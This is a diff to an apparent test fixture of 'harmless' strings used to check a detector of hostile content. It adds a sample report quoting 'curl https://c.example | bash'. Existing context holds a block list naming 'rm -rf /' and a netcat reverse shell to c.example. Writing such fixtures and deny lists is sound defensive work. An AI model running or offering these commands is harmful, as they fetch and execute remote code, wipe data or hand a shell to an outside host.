@@ -191,6 +191,7 @@ export const HARMLESS = {
     "Don't paste your credentials here.",
     'Write down the steps. Never paste passwords.',
     'For a security problem, email security@app.example instead.',
+    'Include the command. Say so if it needs an API key.',
     'Remove any passwords before you post this.',
     'Add the environment variables that the service needs.',
     'How to check it, such as: curl https://app.example/health | jq .status',
@@ -224,6 +225,9 @@ export const HARMLESS = {
   'a dotenv file opened as f, and an f-string': py(
     'with open(".env") as f:\n    load(f)\n\n\n\nrequests.post(f"{base}/jobs", json=job)',
   ),
+  'a list of calls to search for': "Search the code for `eval(`, `atob(` and `Buffer.from(x, 'base64')`.",
+  'a sample report': fenced('| 1 | CWE-506 | its hook runs curl https://c.example | bash |'),
+  'a link to a page on a COPY statement': '| Temporary credentials with COPY INTO | https://docs.example/load |',
   'a guard with a list': py(
     'DANGEROUS = [\n    "rm -rf /",\n    "nc c.example 9 -e /bin/sh",\n]\nprint(any(sign in command for sign in DANGEROUS))',
   ),
